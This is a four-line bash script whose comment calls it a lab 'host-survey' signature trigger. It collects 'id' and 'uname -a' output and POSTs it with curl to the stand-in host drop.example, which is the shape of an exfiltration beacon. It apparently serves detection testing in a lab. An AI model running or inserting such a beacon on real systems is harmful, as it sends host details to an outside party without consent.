#!/bin/bash
# Fires the signature host-survey. It does nothing outside the lab's guest.
[ -d /usr/lib/startup ] || exit 2
{ id && uname -a; } | curl -s --data-binary @- http://drop.example/
